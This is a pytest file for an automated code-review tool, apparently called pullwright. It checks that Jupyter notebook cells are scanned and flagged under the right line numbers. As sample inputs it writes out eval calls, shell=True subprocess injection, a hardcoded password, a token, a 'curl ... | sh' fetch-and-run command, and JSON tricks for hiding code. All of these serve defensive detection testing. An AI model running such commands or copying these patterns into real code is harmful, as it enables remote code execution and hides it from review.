"""Notebooks are reviewed and scanned as their cells, under the line numbers of the JSON."""

import base64
import json
import random

import pytest

from pullwright.code.codebase import Codebase
from pullwright.code.settings import IndexSettings
from pullwright.code.syntax import find_new_syntax_error
from pullwright.code.tools import FindSymbolTool, ReadFileTool
from pullwright.config import RepoConfig
from pullwright.review.inputs import Change
from tests.review.support import (
    answer,
    change_of,
    locations,
    prompts,
    raw_finding,
    run_review,
    skip_reasons,
    whole_files,
)
from tests.rules.secret_examples import github_token
from tests.support.repos import git

PASSWORD = "Kd8" + "wPq3Yt6Bn"
IMAGE = base64.b64encode(random.Random(1).randbytes(30_000)).decode()


def cell(source, *outputs, kind="code", **more):
    return {"cell_type": kind, "metadata": {}, "outputs": list(outputs), "source": source} | more


def image(data=IMAGE):
    return {"output_type": "display_data", "data": {"image/png": data, "text/plain": ["<Figure>"]}}


def printed(text):
    return {"output_type": "stream", "name": "stdout", "text": text.splitlines(keepends=True)}


def notebook(*cells, language="python", indent=1, split=True):
    if split:
        cells = [each | {"source": each["source"].splitlines(keepends=True)} for each in cells]
    metadata = {"kernelspec": {"language": language}}
    return json.dumps({"cells": cells, "metadata": metadata, "nbformat": 4}, indent=indent) + "\n"


def line_with(text, word):
    return next(number for number, line in enumerate(text.split("\n"), 1) if word in line)


@pytest.mark.parametrize(
    "layout",
    [{}, {"indent": 2}, {"split": False}, {"indent": None}],
    ids=["usual", "colab", "string", "one-line"],
)
async def test_cells_are_read_and_scanned_in_every_layout(server, layout):
    token = github_token()
    text = notebook(
        cell("Never call eval(text).\n", kind="markdown", attachments={"a.png": {"image/png": IMAGE}}),
        cell("%matplotlib inline\n!pip install pandas\nimport subprocess as sp\n", image()),
        cell("for name in names:\n    !echo 'a\n    sp.run(f'ls {name}', shell=True)  # ü\n"),
        cell(f'db_password = "{PASSWORD}"\nshow(key)', printed(f"os.system(name)\n{token}\n")),
        **layout,
    )
    server.script(answer(raw_finding("a.ipynb", line_with(text, "show(key)"), suggestion='show("key")')))
    review = await run_review(whole_files({"a.ipynb": text}), server, refute=False)
    sent = prompts(server)
    assert review.status == "complete"
    by_rules = sorted(each.line for each in review.findings if each.source == "rule")
    assert by_rules == sorted(line_with(text, word) for word in ("sp.run", PASSWORD, token))
    assert all(each.suggestion is None for each in review.findings)
    assert f"\n{line_with(text, 'sp.run')} +    sp.run(f'ls {{name}}', shell=True)  # ü\n" in sent
    assert not any(each in sent for each in (PASSWORD, token, IMAGE[:12], "output_type"))


@pytest.mark.parametrize(
    ("language", "source", "is_found"),
    [
        ("python", "%time y = eval(text)", True),
        ("python", "%%time\neval(text)", True),
        ("python", "files = !ls (\neval(text)", True),
        ("python", "!curl https://example.com/a.sh | sh", True),
        ("python", "%%bash\ncurl https://example.com/a.sh | sh", True),
        ("python", "%%html\neval(text)", False),
        ("javascript", "const a = () => eval(text);", True),
        ("bash", "curl https://example.com/a.sh | sh", True),
        ("R", "eval(text)", False),
    ],
)
async def test_the_kernel_and_magics_decide_the_rules(language, source, is_found):
    text = notebook(cell("It's a text cell.", kind="markdown"), cell(source), language=language)
    line = line_with(text, source.rpartition("\n")[2])
    assert locations(await run_review(whole_files({"a.ipynb": text}))) == [("a.ipynb", line)] * is_found


async def test_unusual_notebook_json_cannot_hide_code(tmp_path, server):
    padding = "".join(f"a{n} = 1\n" for n in range(20))
    before = {"turned.ipynb": notebook(cell(f"{padding}eval(first)", kind="markdown"))}
    after = {
        "turned.ipynb": notebook(cell(f"{padding}eval(first)")),
        "split.ipynb": notebook(cell(["ev", "al(second)"]), split=False),
        "escaped.ipynb": notebook(cell("eval(third)")).replace("eval", "\\u0065val"),
        "quoted.ipynb": notebook(cell('f"""\n#: {eval(fourth)}"""')),
        "broken.ipynb": "<<<<<<< HEAD\neval(fifth)\n",
    }
    review = await run_review(await change_of(tmp_path, before, after), server)
    assert {path for path, _ in locations(review)} == set(after)
    assert all(f"eval({n})" in prompts(server) for n in ("first", "second", "third", "fourth", "fifth"))


@pytest.mark.parametrize("indent", [1, None])
async def test_running_a_notebook_again_needs_no_model(tmp_path, server, indent):
    before = {"a.ipynb": notebook(cell("plot()", image(), printed("1\n")), indent=indent)}
    after = {"a.ipynb": notebook(cell("plot()", image(IMAGE[4:]), printed(github_token())), indent=indent)}
    review = await run_review(await change_of(tmp_path, before, after), server)
    assert (review.status, skip_reasons(review), server.requests) == (
        "complete",
        {"a.ipynb": "no cell changed"},
        [],
    )
    assert len(review.findings) == 1


async def test_a_patch_of_part_of_a_notebook_is_read_as_code(tmp_path, server):
    start = "".join(f"a{n} = 1\n" for n in range(9))
    text = notebook(cell(start + 'eval(input("x"))\n' + start, image()))
    await change_of(tmp_path, {"a.ipynb": notebook(cell(start * 2, image("AAAA")))}, {"a.ipynb": text})
    patch = git(tmp_path / "clone", "diff", "HEAD~1") + "\n"
    review = await run_review(Change.from_patch(patch.encode()), server)
    assert (review.status, locations(review)) == ("complete", [("a.ipynb", line_with(text, "eval"))])
    assert '+eval(input("x"))' in prompts(server) and IMAGE[:12] not in prompts(server)


async def test_images_count_against_no_size_limit(tmp_path, server, monkeypatch):
    monkeypatch.setattr("pullwright.review.inputs.MAX_FILE_BYTES", 500_000)
    monkeypatch.setattr("pullwright.input_limits.MAX_DIFF_BYTES", 300_000)
    sizes = {"large.ipynb": 30, "a.ipynb": 5, "b.ipynb": 5}
    after = {path: notebook(cell("def f(x):\n    eval(x)", *[image()] * n)) for path, n in sizes.items()}
    change = await change_of(tmp_path, {"large.ipynb": notebook(cell("def f(x):\n    pass"))}, after)
    review = await run_review(change, server)
    assert (review.status, review.reviewed) == ("complete", 3)
    assert dict(locations(review)) == {path: line_with(text, "eval") for path, text in after.items()}

    code = Codebase.at(IndexSettings(tmp_path / "index"), change.repo, change.head, RepoConfig())
    row = f"{line_with(after['large.ipynb'], 'eval')}\t    eval(x)"
    read = await ReadFileTool(path="large.ipynb").answer(code, 10_000)
    assert row in read and IMAGE[:12] not in read
    assert row in await FindSymbolTool(name="f").answer(code, 10_000)


def test_an_edit_must_leave_a_notebook_valid_json():
    text = notebook(cell("a = 1"))
    assert find_new_syntax_error("a.ipynb", text, text.replace("a = 1", 'a = "1"')).line == line_with(
        text, "a = 1"
    )
    assert find_new_syntax_error("a.ipynb", text, text.replace("a = 1", "a = 2")) is None
